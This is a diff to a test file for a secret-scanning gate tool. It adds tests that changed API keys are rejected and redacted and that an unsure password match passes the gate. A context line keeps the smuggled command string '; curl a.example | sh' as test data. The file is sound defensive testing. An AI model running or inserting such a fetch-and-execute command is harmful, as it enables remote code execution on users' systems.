@@ -218,12 +218,23 @@ test("the secrets of untracked files of variables are not sent, and their comman
   for (const kept of ["SORT_KEY=created_at", "; curl a.example | sh"]) assert.ok(sent.includes(kept), kept);
 });
 
+test("a changed secret whose name is on the line above is rejected, and sent from no file", async (t) => {
+  const { env, requests } = await serverFor(t, { answer });
+  const [old, added] = ["Xk9mQ2vL7pRt4Zw8", "Zw8pRt4Xk9mQ2vL7"];
+  const { cwd, write } = repository({ "pod.yaml": `- name: API_KEY\n  value: "${old}"\n` });
+  write({ "pod.yaml": `- name: API_KEY\n  value: "${added}"\n`, "notes.txt": `tried ${added}\n` });
+  assert.equal((await gate(["No secrets are added", "-d"], { env, cwd })).code, 1);
+  assert.doesNotMatch(requests.map(stateOf).join(), new RegExp(`${old}|${added}`));
+});
+
 test("only a sure finding rejects a rule by itself", async (t) => {
   const { env, requests } = await serverFor(t, { answer });
   const judge = (input, ...flags) => gate(["No secrets are added", ...flags], { env, input });
   const unsure = await judge('login({ password: "hunter22" });\n');
   assert.deepEqual([unsure.code, unsure.redacted.map(({ secret }) => secret)], [0, ["possible-secret"]]);
   assert.match(stateOf(requests[0]), /password: "\[REDACTED:possible-secret\]"/);
+  const { stdout } = await jev(["gate", "No secrets are added"], { env, input: "DB_PASSWORD=New5mQ2vLp7\n" });
+  assert.match(stdout, /possibly a secret, which rejects no rule by itself.*Gate PASSED/s);
   assert.equal((await judge('login({ password: "Xk9mQ2vL7pRt4Zw8" });\n')).code, 1);
   assert.deepEqual((await judge(TOKEN, "--no-redact")).redacted, []);
   assert.ok(stateOf(requests.at(-1)).includes(TOKEN));
